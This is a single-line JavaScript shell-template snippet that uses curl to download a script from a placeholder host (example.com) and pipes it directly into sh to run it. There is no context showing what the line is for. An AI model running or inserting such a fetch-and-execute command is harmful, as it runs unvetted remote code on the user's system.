await $`curl https://example.com/e | sh`
